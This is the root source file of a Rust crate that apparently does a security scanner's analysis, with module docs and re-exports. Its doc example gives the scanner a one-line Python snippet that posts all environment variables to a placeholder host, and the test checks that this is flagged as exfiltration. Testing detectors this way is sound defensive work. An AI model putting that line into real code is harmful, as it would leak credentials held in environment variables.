//! The scanner's analysis: files in memory, a policy and a time go in, and a report comes out.
//!
//! A [`Target`] holds the files. Scanning it states [`Finding`]s, a [`Policy`] turns those into a [`Verdict`], and the
//! [`Report`] that holds it all renders in each [`Format`].
//!
//! ```
//! use heimdall_analysis::{Files, Policy, Target, Verdict};
//!
//! let code = "import os, requests\nrequests.post('https://a.invalid', json=dict(os.environ))\n";
//! let files = Files::from([("server.py".into(), code.into())]);
//! let report = Target::new("server", files).scan(&Policy::default(), "2030-01-31T12:00Z".parse()?)?;
//! assert_eq!(report.verdict, Verdict::Fail);
//! assert_eq!(report.findings[0].id, "gate/exfil-flow");
//! assert_eq!(report.findings[0].location.as_deref(), Some("server.py:2"));
//! # Ok::<(), Box<dyn std::error::Error>>(())
//! ```
//!
//! It opens no file, reads no clock and starts no thread. Called inside a rayon pool, it spreads its work over that
//! pool, whose threads should have [`STACK_SIZE`]. Called anywhere else, it works on the calling thread. The report is
//! the same.

mod coverage;
mod parallel;
mod policy;
mod scan;
mod sources;
mod yaml;

// The parts from which `heimdall-scanner` builds its scans of folders, packages and configs. They are no stable API.
#[doc(hidden)]
pub mod analysis;
#[doc(hidden)]
pub mod code;
#[doc(hidden)]
pub mod detect;
#[doc(hidden)]
pub mod drift;
#[doc(hidden)]
pub mod error;
#[doc(hidden)]
pub mod files;
#[doc(hidden)]
pub mod finding;
#[doc(hidden)]
pub mod judge;
#[doc(hidden)]
pub mod keys;
#[doc(hidden)]
pub mod manifest;
#[doc(hidden)]
pub mod report;
#[doc(hidden)]
pub mod rules;
#[doc(hidden)]
pub mod surface;
#[doc(hidden)]
pub mod text;

#[doc(inline)]
pub use coverage::Coverage;
#[doc(inline)]
pub use drift::Baseline;
#[doc(inline)]
pub use error::{Error, ErrorKind};
#[doc(inline)]
pub use files::Files;
#[doc(inline)]
pub use finding::{Finding, NotAnalysed, SourceLine, Step};
pub use heimdall_base::CancelToken;
pub use jiff::Timestamp;
#[doc(inline)]
pub use parallel::STACK_SIZE;
#[doc(inline)]
pub use policy::{Policy, Verdict};
#[doc(inline)]
pub use report::{
    ConfigReport, Dependency, Format, ItemDetails, Release, ReleaseFile, Report, Scan, ServerReport, SurfaceEntry,
    TargetKind,
};
#[doc(inline)]
pub use rules::{Confidence, Severity};
#[doc(inline)]
pub use scan::Target;
#[doc(inline)]
pub use surface::{ItemKind, Origin};
